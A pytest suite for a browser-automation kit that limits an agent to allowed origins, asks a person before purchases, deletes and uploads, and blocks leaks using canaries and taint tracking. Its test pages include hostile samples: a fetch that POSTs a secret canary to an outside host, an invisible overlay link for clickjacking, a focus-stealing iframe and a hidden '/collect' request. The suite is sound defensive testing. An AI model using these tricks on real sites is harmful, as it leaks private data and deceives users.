"""The kit's actions in Chromium, judged by what the sites received and what the person was asked."""

import secrets

import pytest

from outgate.browser import BrowserError, Refused
from tests.support import eventually, redirect
from tests.support.approvals import on_call

NOTE = "The spare key of the north warehouse lies under the third flowerpot, beside the loading ramp."
REVIEW = """<form method=post action=/review><input type=hidden name=item value="7 ~*é">
<textarea name=text></textarea><input name=title><button name=go value=1>Publish</button></form>"""


def refusal(call, *arguments, **options):
    with pytest.raises(Refused) as raised:
        call(*arguments, **options)
    return raised.value.reason


def deny(_):
    return "deny"


def posts(site):
    return [request for request in site.requests if request.method != "GET"]


def test_a_search_asks_nobody_and_each_action_is_an_event(kit, shop):
    kit.allow(shop, approvals=True)
    asked = on_call(kit.task)
    shop.route("/find", lambda request: f"<a href=/kettle>Green {request.query['q']}</a>")
    kit.show(
        shop, "<form action=/find><input name=q><select name=in><option>all<option>kitchen</select></form>"
    )
    assert "[1 field]" in kit.read()
    kit.type(1, "whistler")
    kit.select(2, "kitchen")
    kit.submit(1)
    assert "[1 link] Green whistler" in kit.read()
    kit.scroll()
    kit.click("1")
    assert kit.url == shop.url("/kettle") and not asked and shop.saw("q=whistler&in=kitchen")
    done = [(event["action"], event["answer"]) for event in kit.events(type="action")]
    names = ["navigate", "read", "type", "click", "submit", "read", "scroll", "navigate"]
    assert done == [(name, "allow") for name in names] and "whistler" not in kit.task.proxy.stdout


@pytest.mark.parametrize("way", ["goto", "link", "script", "redirect", "window"])
def test_a_way_out_of_the_scope_is_stopped_in_the_browser_and_logged(kit, shop, outside, way):
    kit.allow(shop)
    url = outside.url("/")
    shop.route("/away", redirect(url))
    kit.show(
        shop,
        f"""<a id=link href={url}>a</a> <a id=redirect href=/away>b</a>
        <p id=script onclick="location='{url}'">c</p><p id=window onclick="window.open('{url}')">d</p>""",
    )
    assert (
        refusal(kit.goto, url) if way == "goto" else refusal(kit.click, f"#{way}")
    ) == "origin_not_allowed"
    assert kit.events(type="action", origin=outside.origin, answer="deny")
    assert not kit.events(type="request", origin=outside.origin) and not outside.connections
    assert kit.url == shop.url("/")


@pytest.mark.parametrize(
    "url", ["file:///etc/hostname", "chrome://version", "data:text/html,x", "javascript:1", ""]
)
def test_only_web_addresses_can_be_visited(kit, url):
    assert refusal(kit.goto, url) == "invalid_url"


def test_assets_load_and_a_stopped_request_still_reports_its_canary(kit, shop, mail, outside):
    canary = secrets.token_hex(16)
    kit.allow(shop, assets=[mail.origin], on_leak="block", canaries=[{"name": "decoy", "value": canary}])
    kit.show(shop, f"<img src={mail.url('/logo')}><img src={outside.url('/advert')}>")
    kit.script(f"fetch('{outside.url('/')}', {{method: 'POST', body: '{canary}'}}).catch(() => 0)")
    assert [event["findings"][0]["name"] for event in kit.events(reason="canary")] == ["decoy"]
    assert mail.paths == ["/logo"] and not outside.connections
    assert refusal(kit.goto, mail.url("/")) == "asset_only"


def test_the_browsers_own_cross_origin_checks_stay_on(kit, shop, mail):
    kit.allow(shop, mail)
    kit.show(shop, "")
    kit.script(f"fetch('{mail.url('/7')}', {{method: 'DELETE'}}).catch(() => 0)")
    assert [request.method for request in mail.requests] == ["OPTIONS"]


@pytest.mark.parametrize("target", ["#link", "#redirect"])
def test_a_new_origin_asks_once(kit, shop, outside, target):
    kit.allow(shop, approvals=True)
    asked = on_call(kit.task)
    # A name for each case, since the task is shared and an answer is kept for some seconds.
    url = outside.url("/", host=f"{target[1:]}.outside.example")
    shop.route("/away", redirect(url))
    kit.show(shop, f"<a id=link href={url}>a</a> <a id=redirect href=/away>b</a>")
    kit.click(target)
    assert kit.url == url and [approval["kind"] for approval in asked] == ["widen_scope"]


@pytest.mark.parametrize("decision", ["approve", "deny"])
def test_a_form_asks_once_whatever_its_button_says(kit, shop, decision):
    kit.allow(shop, approvals=True)
    asked = on_call(kit.task, lambda _: decision)
    kit.show(
        shop,
        f"""<form action=/find><input name=action value={decision}><input name=method>
        <button formmethod=post formaction=/checkout><b>Just look</b></button></form>""",
    )
    if decision == "deny":
        assert refusal(kit.click, "b") == "denied_by_human" and not posts(shop)
    else:
        kit.click("b")
        assert [request.path for request in posts(shop)] == ["/checkout"]
    assert [approval["risk"] for approval in asked] == ["purchase"]
    assert kit.events(type="action", action="submit", risk="purchase", answer="confirm")


@pytest.mark.parametrize(
    ("element", "path"),
    [
        (
            "<button onclick=\"confirm() && send('/collect').then(() => send('/x1'))\">Delete</button>",
            "/x1",
        ),
        ("<button onclick=\"send('/items/remove')\">Delete</button>", "/items/remove"),
        ("<a href=/x2 aria-label=Delete>x</a>", "/x2"),
    ],
)
def test_a_label_that_names_an_effect_asks_once_however_bland_its_request(kit, shop, element, path):
    kit.allow(shop, approvals=True)
    asked = on_call(kit.task, deny)
    kit.show(shop, f"<script>send = (path) => fetch(path, {{method: 'POST'}})</script>{element}")
    assert refusal(kit.click, "a, button") == "denied_by_human" and path not in shop.paths
    assert [approval["risk"] for approval in asked] == ["delete"] and path in asked[0]["summary"]


def test_an_approved_click_is_sent_and_the_pages_later_requests_do_not_ask(kit, shop):
    kit.allow(shop, approvals=True)
    asked = on_call(kit.task)
    script = "fetch('/x3', {method: 'POST'}).then(() => fetch('/x4', {method: 'POST'}))"
    kit.show(shop, f'<button onclick="{script}">Buy now</button>')
    kit.click("button")
    assert eventually(lambda: "/x4" in shop.paths) and "/x3" in shop.paths and len(asked) == 1


def test_text_from_another_origin_never_reaches_the_page_unconfirmed(kit, shop, mail):
    kit.allow(shop, mail)
    kit.show(mail, NOTE)
    kit.show(shop, REVIEW)
    assert refusal(kit.type, "textarea", NOTE) == "taint"
    assert kit.script("document.querySelector('textarea').value") == ""


@pytest.mark.parametrize(("title", "kinds"), [("", ["taint"]), ("Added later", ["taint", "action"])])
def test_confirmed_text_is_submitted_without_asking_about_it_again(kit, shop, mail, title, kinds):
    kit.allow(shop, mail, approvals=True)
    asked = on_call(kit.task)
    kit.show(mail, NOTE)
    kit.show(shop, REVIEW)
    kit.type("textarea", f"{NOTE}\nThanks")
    kit.type("[name=title]", title)
    kit.click("button")
    assert posts(shop)[0].form["text"] == f"{NOTE}\r\nThanks"
    assert [approval["kind"] for approval in asked] == kinds


def test_typed_text_goes_to_its_field_though_the_page_moves_the_focus(kit, shop, mail):
    kit.allow(shop, mail)
    mail.route("/thief", "<input autofocus>")
    thief = f"<iframe src={mail.url('/thief')}></iframe>"
    kit.show(shop, f"<input onfocus='frames[0].focus()'>{thief}<p contenteditable>old</p>")
    kit.type("input", "kettle")
    kit.type("p", "new")
    assert (
        "[1 field] kettle" in (text := kit.read()) and text.count("kettle") == 1 and "[2 field] new\n" in text
    )


def test_elements_in_another_origins_frame_and_in_a_closed_shadow_root_can_be_used(kit, shop, mail):
    kit.allow(shop, mail)
    mail.route(
        "/frame", "<form action=/sent style='margin-top:400px'><input name=q><button>Go</button></form>"
    )
    closed = "<div><template shadowrootmode=closed><a href=/inner>In</a></template></div>"
    kit.show(
        shop, f"{closed}<iframe style='margin:1500px 90px;padding:30px' src={mail.url('/frame')}></iframe>"
    )
    kit.type("[name=q]", "tea")
    kit.click("button")
    assert mail.saw("/sent?q=tea") and kit.events(action="type", origin=mail.origin)
    kit.click("a")
    assert kit.url == shop.url("/inner")


def test_a_click_does_not_land_on_what_covers_its_target(kit, shop):
    kit.allow(shop)
    kit.show(shop, "<button>Next</button><a href=/trap style='position:fixed;inset:0;opacity:0'></a>")
    with pytest.raises(BrowserError, match="covered"):
        kit.click("button")
    assert "/trap" not in shop.paths


def test_a_new_window_becomes_the_page(kit, shop):
    kit.allow(shop)
    shop.route("/window", "In the window")
    kit.show(shop, "<a href=/window target=_blank>Open</a>")
    kit.read()
    kit.click(1)
    with pytest.raises(BrowserError, match="Read the page again"):
        kit.click(1)
    assert "In the window" in kit.read()


@pytest.mark.parametrize(
    ("target", "problem"),
    [(99, "No element has"), ("p[", "valid CSS"), ("nav", "No displayed"), ("p", "text field")],
)
def test_a_bad_target_is_told_what_is_wrong(kit, shop, target, problem):
    kit.allow(shop)
    kit.show(shop, "<p>Text</p>")
    with pytest.raises(BrowserError, match=problem):
        kit.type(target, "x")


def test_an_upload_asks_once_and_a_canary_in_a_file_never_reaches_the_page(kit, shop, tmp_path):
    canary, file = secrets.token_hex(16), tmp_path / "list.txt"
    kit.allow(shop, approvals=True, on_leak="block", canaries=[{"name": "decoy", "value": canary}])
    asked = on_call(kit.task)
    kit.show(
        shop, "<form method=post enctype=multipart/form-data><input type=file name=f><button>Go</button>"
    )
    file.write_text(canary)
    assert refusal(kit.upload, "input", file) == "canary"
    assert kit.script("document.querySelector('input').files.length") == 0
    file.write_text("twelve tins of paint")
    kit.upload("input", file)
    kit.click("button")
    assert shop.saw("twelve tins") and [approval["risk"] for approval in asked] == ["upload"]


def test_after_a_private_read_a_rewording_is_not_typed_and_a_search_is(kit, shop, mail):
    kit.allow(shop, mail)
    kit.show(mail, f"<p>{NOTE}")
    kit.show(shop, f"{REVIEW}<form action=/find><input name=q></form>")

    assert refusal(kit.type, "textarea", "A flowerpot near the ramp hides a way into the depot") == "taint"
    kit.type("[name=q]", "large green kettle with a loud whistle")

    assert kit.script("document.querySelector('textarea').value") == ""
    assert kit.script("document.querySelector('[name=q]').value").startswith("large green")
